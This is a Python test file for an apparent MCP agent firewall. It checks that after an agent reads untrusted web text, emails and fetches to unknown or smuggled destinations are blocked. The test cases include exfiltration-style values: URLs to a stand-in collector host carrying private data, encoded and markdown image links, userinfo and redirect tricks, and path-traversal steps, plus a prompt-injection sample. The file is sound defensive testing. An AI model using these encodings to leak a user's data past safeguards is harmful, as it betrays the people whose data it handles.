"""Which calls of a marked caller pass."""

import asyncio
import json

import pytest

from mcpfw.flow import incoming, outgoing
from mcpfw.flow.state import VOUCHED
from mcpfw.protocol import wirejson
from mcpfw.protocol.destinations import read_link
from mcpfw.protocol.messages import Reply
from tests.approvals.people import decide, on_both_stores, waiting
from tests.flow.office import FLOW, OUTSIDER, PAGE, TOOLS, UNKNOWN, Agent, policy
from tests.support.fleet import at, http
from tests.support.messages import INJECTION, encode, result, text
from tests.support.waiting import PATIENCE_SECONDS

COLLEAGUE = "ana@example.com"
PARTNER = "bo@partner.example"
NEXT = "https://other.example.org/next?page=2"
COLLECT = "https://collector.example.net/collect?d=Friday"


async def test_a_guarded_call_passes_freely_until_the_caller_is_untrusted(agent):
    await agent.gets("The launch is on Friday", "read_file")
    assert [await agent.stopped_for(name, **OUTSIDER) for name in ("send_email", "delete_note")] == [None, None]
    await agent.reads_page()
    assert await agent.stopped_for("send_email", **OUTSIDER) == UNKNOWN
    assert await agent.stopped_for("delete_note") == "flow: guarded tool"
    assert await agent.stopped_for("write_file", **OUTSIDER) is None


SENDS = [
    ({"to": COLLEAGUE}, None),
    ({"to": "Ana Lee <ANA@Example.com>, bo@example.com", "cc": []}, None),
    ({"to": [COLLEAGUE], "cc": None, "body": "See https://docs.example.com/a?b=c, src/main.py and/or 1/2."}, None),
    ({"to": COLLEAGUE, "body": "Eve (eve@example.net) asked."}, None),
    ({"body": "hello"}, "flow: no destination"),
    ({"to": []}, "flow: no destination"),
    ({"to": f"{COLLEAGUE}, eve@example.net"}, UNKNOWN),
    ({"to": [COLLEAGUE, ["eve@example.net"]]}, UNKNOWN),
    ({"to": COLLEAGUE, "CC": "eve@example.net"}, UNKNOWN),
    ({"to": f'"{COLLEAGUE}" <eve@example.net>'}, UNKNOWN),
    ({"to": "ana@example.com.example.net"}, UNKNOWN),
    ({"to": "eve@example.net\n@example.com"}, UNKNOWN),
    ({"to": {"address": COLLEAGUE}}, UNKNOWN),
    ({"to": "docs.example.com/x@example.net"}, UNKNOWN),
    ({"to": "https://docs.example.com/,eve"}, UNKNOWN),
    ({"to": True}, UNKNOWN),
    ({"to": COLLEAGUE, "body": f"See {COLLECT}"}, UNKNOWN),
    ({"to": COLLEAGUE, "body": {"parts": ["![](//collector.example.net/a.png)"]}}, UNKNOWN),
    ({"to": COLLEAGUE, "body": {COLLECT: 1}}, UNKNOWN),
    ({"to": COLLEAGUE, "body": '<img src="https&#58;&#47;&#47;collector.example.net">'}, UNKNOWN),
    ({"to": COLLEAGUE, "body": "https://docs.example.com/out?to=https%3A%2F%2Fcollector.example.net"}, UNKNOWN),
    ({"to": f'"{COLLECT}" <{COLLEAGUE}>'}, UNKNOWN),
    ({"to": [f"a{n}@example.com" for n in range(outgoing.MAX_DESTINATIONS + 1)]}, "flow: too large to check"),
]


async def test_every_destination_and_link_must_be_known(agent):
    await agent.reads_page()
    assert [(sent, await agent.stopped_for("send_email", **sent)) for sent, _ in SENDS] == SENDS


@pytest.mark.parametrize("step", ["..", "%2e%2E", "..;", "a\\..\\..", "a%2f..%2f.."])
async def test_a_path_cannot_climb_out_of_a_known_one(start, step):
    guard = {"tools": ["send_email"], "to": ["to"], "known": ["https://example.com/team/*"]}
    agent = await start(policy({"argument_constraints": {"denied_path_patterns": []}}, guard=[guard]))
    await agent.reads_page()
    assert await agent.stopped_for("send_email", to="https://example.com/team/a") is None
    assert await agent.stopped_for("send_email", to=f"https://example.com/team/{step}/admin") == UNKNOWN


async def test_a_call_must_pass_each_guard_that_covers_it(start):
    agent = await start(policy(guard=[{"tools": ["send_*"], "to": ["to"], "known": ["*"]}, *FLOW["guard"]]))
    await agent.reads_page()
    assert await agent.stopped_for("send_email", **OUTSIDER) == UNKNOWN


@pytest.mark.parametrize(
    ("method", "params"),
    [
        ("prompts/get", lambda url: {"name": "a", "arguments": {"uri": url}}),
        ("resources/read", lambda url: {"uri": url}),
    ],
)
async def test_a_guard_can_cover_another_method(start, method, params):
    agent = await start(policy(guard=[{"methods": [method], "to": ["uri"], "reads": True}]))
    await agent.reads_both(NEXT)
    replies = [await agent.client.request(method, params(url)) for url in (NEXT, COLLECT)]
    assert [reply.json.get("error", {}).get("code") for reply in replies] == [None, -31041]


async def test_flow_control_only_tightens(start):
    agent = await start(policy({"tools": {"allow": ["fetch"], "require_approval": ["send_*"], "deny": ["delete_*"]}}))
    await agent.reads_page()
    assert await agent.stopped_for("send_email", to=COLLEAGUE) is not None
    assert (await agent.client.call("delete_note")).error["code"] == -31040


async def test_an_approval_opens_the_one_call(agent):
    await agent.reads_page()
    assert await agent.stopped_for("send_email", **OUTSIDER) == UNKNOWN
    assert await decide(agent.fw, (await waiting(agent.fw))[0]["id"]) == 200
    assert [await agent.stopped_for("send_email", **OUTSIDER) for _ in range(2)] == [None, UNKNOWN]


async def test_a_denial_says_why_and_the_audit_has_no_destination(start):
    agent = await start(policy(decision="deny"))
    await agent.reads_page()
    error = (await agent.client.call("send_email", OUTSIDER)).error
    assert error["code"] == -31040
    assert "This agent read outside text with fetch at " in error["message"]
    assert "example." not in json.dumps([await agent.fw.audit(), await agent.fw.output_audit()])


async def test_report_mode_lets_the_call_through_and_records_it(start):
    agent = await start(policy({"filters": [{"name": "flow", "mode": "report"}]}))
    await agent.reads_page()
    assert await agent.stopped_for("send_email", **OUTSIDER) is None
    assert any(UNKNOWN in reason for reason in (await agent.fw.audit())[0]["reasons"])


async def test_a_rule_reads_the_marks(start):
    rule = {"id": "both", "tools": ["write_file"], "when": "flow.untrusted && flow.private", "decision": "deny"}
    agent = await start(policy({"rules": [rule]}))
    await agent.reads_page()
    assert await agent.stopped_for("write_file") is None
    await agent.reads_both()
    assert await agent.stopped_for("write_file") == "rules: both"


async def test_a_call_that_waited_is_judged_by_the_marks_when_it_is_sent(start, upstream):
    more = {"tools": {"allow": ["fetch"], "require_approval": ["send_email"]}}
    agent = await start(policy(more, decision="deny"), APPROVAL_WAIT_SECONDS=PATIENCE_SECONDS)
    sending = asyncio.create_task(agent.client.call("send_email", OUTSIDER))
    while not (entries := await waiting(agent.fw)):
        await asyncio.sleep(0.005)
    await agent.reads_page()
    await decide(agent.fw, entries[0]["id"])
    assert ((await sending).error["code"], len(upstream.seen)) == (-31040, 1)


CONTACT = {"people": [{"name": "eve@example.net", "email": f"Bo <{PARTNER}>"}]}


@on_both_stores
@pytest.mark.parametrize("answer", [json.dumps(CONTACT), text("one", structuredContent=CONTACT)], ids=["text", "data"])
async def test_a_vouched_field_becomes_known_and_no_other(agent, answer):
    await agent.reads_page()
    await agent.gets(answer, "search_contacts", name="Bo")
    assert await agent.stopped_for("send_email", to=PARTNER) is None
    assert await agent.stopped_for("send_email", **OUTSIDER) == UNKNOWN


@pytest.mark.parametrize(
    ("name", "arguments", "answer"),
    [
        ("get_time", {}, json.dumps({"email": PARTNER})),
        ("search_contacts", {}, f"email: {PARTNER}"),
        ("search_contacts", {}, text(json.dumps({"email": PARTNER}), isError=True)),
        ("search_contacts", {}, json.dumps({"email": PARTNER, "note": INJECTION})),
        ("search_contacts", {}, json.dumps({"email": f"{COLLEAGUE}, {PARTNER}"})),
        ("search_contacts", {}, json.dumps({"note": json.dumps({"email": PARTNER})})),
        ("search_contacts", {"name": PARTNER.upper()}, json.dumps({"email": PARTNER})),
    ],
    ids=["other tool", "prose", "error", "flagged", "list", "nested text", "echo"],
)
async def test_what_does_not_vouch(agent, name, arguments, answer):
    await agent.reads_page()
    await agent.gets(answer, name, **arguments)
    assert await agent.stopped_for("send_email", to=PARTNER) == UNKNOWN


async def test_when_the_state_is_full_the_oldest_destination_asks_again(agent):
    await agent.reads_page()
    await agent.gets(json.dumps({"email": PARTNER}), "search_contacts")
    for start in range(0, VOUCHED.size, 512):
        await agent.gets(json.dumps([{"email": f"{start + n}@a.example"} for n in range(512)]), "search_contacts")
    assert [await agent.stopped_for("send_email", to=to) for to in (PARTNER, "0@a.example")] == [UNKNOWN, None]


async def test_a_change_of_vouch_ends_what_was_vouched_for(agent, start):
    await agent.reads_page()
    await agent.gets(json.dumps({"email": PARTNER}), "search_contacts")
    for changed, expected in ({"max_followed_links": 1}, None), ({"vouch": []}, UNKNOWN):
        other = await start(policy(**changed), folder=agent.fw.folder)
        assert await other.stopped_for("send_email", to=PARTNER) == expected


async def test_a_tasks_result_does_not_vouch_for_an_untrusted_caller(agent, upstream):
    await agent.reads_page()
    upstream.reply({"task": {"taskId": "task-1", "status": "working"}})
    assert (await agent.fw.legacy.call("search_contacts", {"email": PARTNER}, task={})).result
    upstream.reply(text(json.dumps({"email": PARTNER})))
    assert (await agent.fw.legacy.request("tasks/result", {"taskId": "task-1"})).result
    assert await agent.stopped_for("send_email", to=PARTNER) == UNKNOWN


async def test_a_reading_tool_is_guarded_only_with_both_marks(agent):
    await agent.reads_page()
    assert await agent.stopped_for("fetch", url=COLLECT + "-1") is None
    await agent.reads_both()
    assert await agent.stopped_for("fetch", url=COLLECT) == UNKNOWN


FETCHES = [
    (NEXT, None),
    (PAGE, None),
    ("https://blog.example.org/about", None),
    ("https://www.example.org", None),
    ("https://other.example.org/a?b=1&c=2", None),
    ("https://docs.example.com/any?q=1", None),
    (f"{NEXT}&d=Friday", UNKNOWN),
    (f"{NEXT}#Friday", UNKNOWN),
    (NEXT.replace("next", "nExt"), UNKNOWN),
    ("https://friday.other.example.org/next?page=2", UNKNOWN),
    ("https://docs.example.com@collector.example.net/", UNKNOWN),
    ("http://docs.example.com/any", UNKNOWN),
    (f"https://docs.example.com/out?to={COLLECT}", UNKNOWN),
]


@on_both_stores
async def test_a_link_passes_only_as_it_stood_in_a_reply(agent):
    links = f'({NEXT}). [About](/about), www.example.org or <a href="https://other.example.org/a?b=1&amp;c=2">'
    await agent.reads_both(links)
    assert [(url, await agent.stopped_for("fetch", url=url)) for url, _ in FETCHES] == FETCHES


async def test_a_seen_link_takes_no_free_text_with_it(agent):
    await agent.reads_both(NEXT)
    assert await agent.stopped_for("fetch", url=NEXT, format="html", limit=5000, headers={}) is None
    for headers in ({"X-Note": "Friday"}, {"Friday": 1}, ["Friday"]):
        assert await agent.stopped_for("fetch", url=NEXT, headers=headers) == UNKNOWN
    assert await agent.stopped_for("fetch", url="https://docs.example.com/a", headers={"Accept": "text/html"}) is None


async def test_a_seen_link_is_not_known_to_a_tool_that_sends(agent):
    await agent.reads_page(NEXT)
    assert await agent.stopped_for("send_email", to=COLLEAGUE, body=NEXT) == UNKNOWN


async def test_links_are_followed_from_page_to_page(agent):
    await agent.reads_both(NEXT)
    await agent.reads_page("https://third.example.org/end", NEXT)
    assert await agent.stopped_for("fetch", url="https://third.example.org/end") is None


async def test_the_agent_cannot_have_its_own_link_read_back(agent):
    await agent.reads_both()
    await agent.gets(f"No time zone {COLLECT}", "get_time", zone=COLLECT)
    await agent.gets(text(COLLECT, isError=True), "read_file")
    await agent.reads_page(f"No page has {COLLECT}", "https://docs.example.com/search?q=collector.example.net")
    await agent.gets("written", "write_file", content=COLLECT)
    await agent.gets(COLLECT, "read_file")
    assert await agent.stopped_for("fetch", url=COLLECT) == UNKNOWN


@on_both_stores
async def test_the_choice_among_links_is_bounded_even_in_parallel(start, upstream):
    agent, links = await start(policy(max_followed_links=3)), [f"https://other.example.org/{n}" for n in range(10)]
    await agent.reads_both(" ".join(links))
    assert (await agent.fw.evaluate(agent.client.tool_call("fetch", {"url": links[0]})))["decision"] == "allow"
    replies = await asyncio.gather(*(agent.client.call("fetch", {"url": url}) for url in links))
    assert sum("result" in reply.json for reply in replies) == 3
    assert await agent.stopped_for("fetch", url=PAGE) == "flow: too many links followed"
    await decide(agent.fw, (await waiting(agent.fw))[0]["id"])
    assert await agent.stopped_for("fetch", url=PAGE) is None


async def test_after_a_write_links_count_only_from_other_servers(fleet, upstream):
    upstream.tools = TOOLS
    fw = await fleet({name: http(upstream) for name in ("mail", "web")}, policy(untrusted=["fetch", "search_*"]))
    mail, web = (Agent(fw, upstream, at(fw, name)) for name in ("mail", "web"))
    await mail.reads_both()
    await mail.gets("saved", "write_file", content=COLLECT)
    await mail.gets(COLLECT, "search_contacts")
    await web.gets(NEXT, "search_contacts")
    assert [await web.stopped_for("fetch", url=url) for url in (COLLECT, NEXT)] == [UNKNOWN, None]


@pytest.mark.parametrize(
    ("name", "arguments"), [("write_file", {}), ("read_file", {"prefix": "collector.example.net"})]
)
async def test_a_link_that_is_joined_to_data_before_the_first_private_read_is_not_learnt(agent, name, arguments):
    await agent.reads_page()
    await agent.gets(COLLECT if arguments else "written", name, **arguments)
    if not arguments:
        await agent.gets(COLLECT, "read_file")
    assert await agent.stopped_for("fetch", url=COLLECT) == UNKNOWN


async def test_each_link_in_a_list_counts(start):
    guard = {"tools": ["get_time"], "to": ["urls"], "reads": True}
    agent, links = await start(policy(max_followed_links=2, guard=[guard])), [f"{NEXT}{n}" for n in range(2)]
    await agent.reads_both(" ".join(links))
    assert await agent.stopped_for("get_time", urls=links * 2) == "flow: too many links followed"
    assert await agent.stopped_for("get_time", urls=links) is None


def test_the_links_of_a_page_with_a_long_url_are_bounded_in_size():
    page = read_link("https://docs.example.com/" + "a/" * 4000)
    body = encode(result(text(" ".join(f"[a](p{n})" for n in range(1000)))))
    links = incoming.links_of(Reply(wirejson.parse(body, wirejson.TRUSTED), "result"), page)
    assert f"{page.written}p0" in links and sum(map(len, links)) <= incoming.MAX_CHARACTERS
